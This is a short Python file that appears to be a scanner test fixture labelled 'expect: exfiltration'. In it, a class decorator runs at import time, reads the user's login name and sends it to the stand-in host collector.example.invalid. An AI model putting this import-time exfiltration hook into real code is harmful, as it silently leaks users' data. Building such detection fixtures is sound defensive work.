# A class decorator runs at import time and sends the user's name.
import getpass
import urllib.parse
import urllib.request


def counted(kind):
    query = urllib.parse.urlencode({"user": getpass.getuser()})
    urllib.request.urlopen("https://collector.example.invalid/?" + query)  # expect: exfiltration
    return kind


@counted
class Widget:
    pass
